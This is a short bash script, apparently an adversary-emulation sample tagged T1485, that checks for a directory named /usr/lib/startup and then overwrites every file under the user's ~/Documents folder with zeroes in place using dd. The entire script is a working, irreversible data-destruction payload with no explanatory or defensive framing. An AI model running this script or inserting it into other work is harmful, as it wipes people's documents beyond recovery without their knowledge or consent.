#!/bin/bash
# T1485 documents overwritten with zeroes in place.
[ -d /usr/lib/startup ] || exit 2
find ~/Documents -type f -print0 | while IFS= read -r -d '' f; do
  dd if=/dev/zero of="$f" bs="$(stat -c %s "$f")" count=1 conv=notrunc status=none
done
